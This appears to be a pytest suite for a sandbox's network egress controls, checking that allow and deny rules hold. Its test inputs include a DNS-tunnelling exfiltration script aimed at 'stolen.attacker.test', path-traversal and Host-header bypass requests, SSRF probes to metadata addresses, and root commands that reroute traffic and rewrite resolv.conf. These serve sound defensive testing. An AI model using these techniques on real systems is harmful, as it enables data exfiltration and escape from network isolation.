"""What gets out, and what does not."""

import shlex

import pytest

import cloche
from cloche import Sandbox

from ..support.waiting import eventually, read_until
from .clients import PROXY, curl, described, exchange, hold_open, python, status


@pytest.mark.core
def test_an_allowed_name_is_reached_with_nothing_set_and_others_are_told_why(make, world):
    box = make("api.test", "six.test")
    assert described(box, "https://api.test/a")["at"] == "203.0.113.10"
    assert described(box, "http://six.test/a")["at"] == "2001:db8::10"
    for scheme, port in (("https", 443), ("http", 80)):
        said = curl(box, f"-i {scheme}://other.test/a", user="root").stdout
        assert f"403 Refused by Cloche: no rule allows other.test:{port}" in said
        assert f"cloche net allow {box.id} other.test:{port}" in said
    assert exchange(box, "other.test", 7000, b"hello") == "reset"
    assert "other.test" not in str(world.seen()) and not world.seen("tcp")


def test_tls_that_needs_no_reading_passes_untouched(make):
    box = make("api.test")
    assert "trustme" in curl(box, "-v https://api.test/").stderr
    box.network.allow("GET other.test")
    assert "Cloche gateway" in curl(box, "-v https://other.test/").stderr


def test_none_refuses_dns_too_and_public_takes_all(engine, world):
    box = Sandbox.create(network="none")
    assert curl(box, "https://api.test/").exit_code == 6
    assert [(e.protocol, e.host, e.verdict) for e in box.network.log()][:1] == [
        ("dns", "api.test", "denied")
    ]
    assert world.seen() == []
    assert box.network.set("Public") == box.network.get() == "public"
    assert status(box, "https://other.test/") == 200
    assert exchange(box, "api.test", 7000, b"any bytes") == "any bytes"
    assert curl(box, "https://missing.test/").exit_code == 6


def test_dns_is_no_tunnel(make, world):
    box = make("api.test", "text.test", "203.0.113.0/24", "*.wild.test", deny=["no.wild.test"])
    ask = """
import socket, struct
resolver = open("/etc/resolv.conf").read().split()[1]
def ask(name, kind, how=socket.SOCK_DGRAM):
    labels = b"".join(bytes([len(each)]) + each for each in name.split(b"."))
    query = struct.pack("!6H", 7, 256, 1, 0, 0, 0) + labels + struct.pack("!xHH", kind, 1)
    peer, framed = socket.socket(type=how), how == socket.SOCK_STREAM
    peer.connect((resolver, 53))
    peer.send(struct.pack("!H", len(query)) * framed + query)
    return peer.recv(4096)[2 * framed :]
for kind in (1, 28, 16, 15, 255):
    ask(b"stolen.attacker.test", kind), ask(b"stolen.api.test", kind), ask(b"no.wild.test", kind)
print(ask(b"stolen.attacker.test", 16)[3] & 15, ask(b"text.test", 16)[-5:].decode())
over_tcp = socket.inet_ntoa(ask(b"API.test", 1, socket.SOCK_STREAM)[-4:])
print(over_tcp == socket.gethostbyname("api.test"))
"""
    assert python(box, ask) == "5 hello\nTrue\n"
    assert {each["name"] for each in world.seen("dns")} <= {"api.test", "text.test"}


def test_wildcards_ports_and_odd_spellings(make):
    box = make("*.Wild.Test.:443", "bücher.test", "api.test:7000-7001", deny=["bad.wild.test"])
    verdicts = {
        "https://a.wild.test/": 200,
        "https://A.WILD.test./": 200,
        "https://xn--bcher-kva.test/": 200,
        "https://wild.test/": 403,
        "https://evilwild.test/": 403,
        "http://a.wild.test/": 403,
        "https://BAD.wild.test./": 403,
        "https://api.test/": 403,
    }
    assert {url: status(box, url) for url in verdicts} == verdicts
    explained = {url: 200 if box.network.explain(url).allowed else 403 for url in verdicts}
    assert explained == verdicts
    assert box.network.explain("https://bad.wild.test").rule == "bad.wild.test"


def test_methods_and_paths_and_deny_wins(make, world):
    box = make("GET,POST api.test/v1", "other.test", deny=["api.test/v1/admin", "DELETE *:80,443"])
    verdicts = {
        ("GET", "https://api.test/v1/models?x=1"): 200,
        ("POST", "http://api.test/v1"): 200,
        ("PUT", "https://api.test/v1/a"): 403,
        ("GET", "https://api.test/v10"): 403,
        ("GET", "https://api.test/v1/../v2"): 403,
        ("GET", "https://api.test/v1/%2e%2e/v2"): 403,
        ("GET", "https://api.test/v1//%41dmin;a/users"): 403,
        ("PUT", "https://other.test/"): 200,
        ("DELETE", "https://other.test/"): 403,
    }
    assert {(m, u): status(box, f"--path-as-is -X {m} '{u}'") for m, u in verdicts} == verdicts
    assert {
        k: 200 if box.network.explain(k[1], k[0]).allowed else 403 for k in verdicts
    } == verdicts
    assert status(box, "-H 'X-HTTP-Method-Override: delete' -d a https://other.test/") == 403
    assert "400" in exchange(box, "api.test", 7000, b"not http\r\n\r\n")
    assert (len(world.seen("http")), world.seen("tcp")) == (3, [])


def test_server_name_host_header_and_destination_must_agree(make, world):
    box = make("api.test", "GET old.test")
    assert status(box, "--connect-to other.test:443:api.test:443 https://other.test/") == 403
    assert status(box, "-H 'Host: other.test' http://api.test/") == 403
    assert status(box, "-H 'Host: other.test' https://old.test/") == 403
    two = b"GET /1 HTTP/1.1\r\nHost: api.test\r\n\r\nGET /2 HTTP/1.1\r\nHost: other.test\r\n\r\n"
    assert "403 Refused" in exchange(box, "api.test", 80, two)
    absolute = b"GET http://other.test/ HTTP/1.1\r\nHost: api.test\r\n\r\n"
    assert "403 Refused" in exchange(box, "api.test", 80, absolute)
    assert [each["path"] for each in world.seen("http")] == ["/1"]
    nameless = "openssl s_client -noservername -connect api.test:443 </dev/null"
    assert "trustme" not in box.run(nameless).stdout
    box.network.set({"allow": ["public"], "deny": ["other.test"]})
    by_address = f"-x {PROXY} --connect-to other.test:443:203.0.113.11:443 https://other.test/"
    assert status(box, by_address) == 403


CLOSED = {
    "private.test": "private",
    "metadata.test": "metadata",
    "loopback.test": "loopback",
    "host.cloche.internal": "loopback",
    "own.test": "this host's own",
    "mapped.test": "private",
    "nat64.test": "private",
    "10.1.0.10": "private",
    "[::ffff:169.254.169.254]": "metadata",
    "203.0.113.1": "this host's own",
}


def test_closed_ranges_hold_under_every_policy_but_for_the_operators_exceptions(make, world):
    box = make("public", "10.0.0.0/8", "private.test", "0.0.0.0/0")
    for host, kind in CLOSED.items():
        assert f"{kind} address, which is closed" in curl(box, f"-x {PROXY} http://{host}/").stdout
        assert not box.network.explain(f"http://{host}/").allowed
    assert "network.allow_private" in curl(box, "https://private.test/").stdout
    assert world.seen("http") == []
    assert described(box, "http://mixed.test/")["at"] == "203.0.113.10"
    assert described(box, "http://private.test:8080/")["at"] == "10.1.0.10"
    box.network.set("packages")
    assert status(box, "http://private.test:8080/") == 403


def test_ranges_allow_addresses_and_deny_names_too(make, engine):
    box = make("203.0.113.0/28", "[2001:db8::]/64:443", "other.test", deny=["203.0.113.11"])
    ways = [f"-x {PROXY}", *[""] * (engine == "microvm")]
    for way in ways:
        assert status(box, f"{way} https://203.0.113.10/") == 200
        assert status(box, f"{way} https://[2001:db8::10]/") == 200
        assert status(box, f"{way} http://[2001:db8::10]/") == 403
        assert status(box, f"{way} http://203.0.113.53/") == 403
    assert "denies 203.0.113.11" in curl(box, "https://other.test/").stdout
    assert status(box, "https://api.test/") == 403


def test_root_finds_no_way_around(make, world):
    box = make("api.test")
    tamper = (
        "ip link add d type dummy; ip route replace default dev d; echo nameserver 203.0.113.53"
    )
    box.run(f"{tamper} > /etc/resolv.conf", user="root")
    for url in ("http://203.0.113.11/", "http://other.test/"):
        assert box.run(f"curl -fs -m 2 {url}", user="root").exit_code
    assert world.seen() == []


def test_tightening_cuts_open_connections_and_leaves_the_rest(make):
    box = make("api.test", "other.test", "GET old.test/events")
    cut, kept = hold_open(box, "api.test"), hold_open(box, "other.test")
    events = box.start("curl -sSN https://old.test/events")
    for process, text in ((cut, b"open"), (kept, b"open"), (events, b"data: 1")):
        read_until(process, text)
    box.network.set({"allow": ["other.test", "GET old.test/else"]})
    assert "reset" in cut.wait(30).stderr and events.wait(30).exit_code
    kept.write("still here\n")
    read_until(kept, b"still here")
    box.network.deny("203.0.113.11/32")
    assert kept.wait(30).exit_code
    eventually(lambda: not any(each.open for each in box.network.log()))


@pytest.mark.parametrize(
    ("policy", "named"),
    [
        ({"allow": ["api.test", "exa mple.com"]}, "exa mple.com"),
        ({"allow": ["a.*.test"]}, r"a\.\*\.test"),
        ({"deny": ["10.0.0.0/33"]}, "10.0.0.0/33"),
        ({"allow": ["api.test:70000"]}, "70000"),
        ({"allow": [{"host": "api.test", "port": 1}]}, "'port'"),
        ({"allow": "api.test"}, "list"),
        ({"alow": []}, "alow"),
        ({"max_connections": 10**6}, "max_connections"),
        ("open", "open"),
    ],
)
def test_a_malformed_rule_is_refused_by_name_and_the_old_policy_stays(world, policy, named):
    box = Sandbox.create(network={"allow": ["other.test"]})
    for call in (box.network.set, lambda policy: Sandbox.create(network=policy)):
        with pytest.raises(cloche.InvalidArgumentError, match=named):
            call(policy)
    assert (box.network.get(), len(Sandbox.list())) == ({"allow": ["other.test"], "deny": []}, 1)
    assert box.network.explain("other.test").allowed


def test_a_rule_opens_a_port_of_another_sandbox(make):
    server, client = Sandbox.create(name="Db", network="none"), make("public")
    server.files.write("page", "from next door")
    read_until(server.start("python3 -um http.server -b 127.0.0.1 8000"), b"Serving")
    assert status(client, "http://db.sandbox.internal:8000/page") == 403
    client.network.allow("sandbox://Db:8000-8001")
    assert curl(client, "http://db.sandbox.internal:8000/page").stdout == "from next door"
    assert status(client, "http://db.sandbox.internal:8002/") == 403
    assert "nothing listens" in curl(client, "http://db.sandbox.internal:8001/").stdout
    server.delete()
    assert "no sandbox 'Db'" in curl(client, "http://db.sandbox.internal:8000/").stdout


def test_a_suggestion_keeps_rules_about_requests_as_narrow_as_they_were(make):
    handled = {"host": "missing.test/v1", "handler": "https://handler.test/"}
    box = make("GET api.test/v1", "GET other.test", handled)
    for words in ("api.test/v1/a", "-X DELETE https://api.test/v1/a?b", "https://missing.test/v1"):
        curl(box, words)
    assert box.network.suggest(refused=False)["allow"] == ["GET api.test/v1", handled]
    assert "DELETE api.test:443/v1/a" in box.network.suggest()["allow"]


def test_the_advice_in_a_refusal_works(make, enclosed):
    box = make("GET api.test", deny=["api.test/admin"])
    for _ in range(2):
        advice = curl(box, "-d a https://api.test/admin").stdout.split("run outside: cloche ")[1]
        enclosed.cli(*shlex.split(advice.splitlines()[0]))
    assert status(box, "-d a https://api.test/admin") == 200
    assert "no rule 'gone.test'" in enclosed.cli("net", "rm", box.id, "gone.test", code=125).stderr


def test_the_log_has_verdicts_and_bytes_and_suggests_what_covers_it(make, enclosed):
    box = make("api.test", "private.test", deny=["bad.test"])
    exchange(box, "api.test", 7000, b"x" * 1000)
    for url in ("https://other.test", "http://other.test/a?b", "https://bad.test", "private.test"):
        curl(box, url)
    eventually(lambda: not any(each.open for each in box.network.log()))
    first, second, *_ = box.network.log()
    assert (first.host, first.port, first.address) == ("api.test", 7000, "203.0.113.10")
    assert (first.verdict, first.rule, first.sent, first.received) == (
        "allowed",
        "api.test",
        1000,
        1000,
    )
    assert (second.verdict, second.reason) == ("denied", "no rule allows other.test:443")
    assert box.network.suggest() == {
        "allow": ["api.test:7000", "other.test:80,443"],
        "deny": ["bad.test"],
    }
    assert box.network.suggest(refused=False)["allow"] == ["api.test:7000"]
    printed = enclosed.cli("net", "suggest", box.id).stdout
    enclosed.cli("net", "set", box.id, "-", input=printed)
    assert status(box, "https://other.test") == 200
    assert len(enclosed.cli("net", "log", box.id, "--denied").stdout.splitlines()) == 1 + 4
    with enclosed.http() as http:
        path = f"/v1/sandboxes/{box.id}/network/log"
        cursor = http.get(path, params={"limit": 1}).json()["next_cursor"]
        assert http.get(path, params={"cursor": cursor}).json()["items"][0]["id"] == second.id
